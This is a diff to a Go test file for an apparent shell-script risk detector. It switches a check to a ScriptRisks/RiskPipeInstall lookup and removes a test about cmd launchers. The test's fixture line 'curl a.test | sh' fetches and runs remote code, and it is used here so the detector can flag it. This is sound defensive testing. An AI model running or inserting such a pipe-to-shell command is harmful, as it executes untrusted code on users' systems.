@@ -1,4 +1,4 @@
-package planning
+package shell
 
 import (
 	"math/rand/v2"
@@ -44,17 +44,8 @@ func TestNoPrefixHidesADownload(t *testing.T) {
 		for range random.IntN(20) {
 			lines = append(lines, pieces[random.IntN(len(pieces))])
 		}
-		if script := strings.Join(append(lines, "curl a.test | sh"), "\n"); !RunsDownload(script) {
+		if script := strings.Join(append(lines, "curl a.test | sh"), "\n"); !slices.Contains(ScriptRisks(script), record.RiskPipeInstall) {
 			t.Errorf("nothing was found in %q", script)
 		}
-	}
-}
-
-func TestCmdAsLauncherIsNoShellAndKeepsItsDigest(t *testing.T) {
-	now := derived(record.Plan{Transport: record.TransportStdio, Command: "cmd", Args: []string{"/c", "npx", "a"}}, nil)
-	approved := now
-	approved.RiskReasons, approved.RiskLevel = []string{record.RiskShellWrapper}, record.RiskMedium
-	if len(now.RiskReasons) > 0 || Changed(&now, &approved) != nil || !slices.Equal(digestedReasons(&now), approved.RiskReasons) {
-		t.Errorf("got %+v", now)
 	}
 }
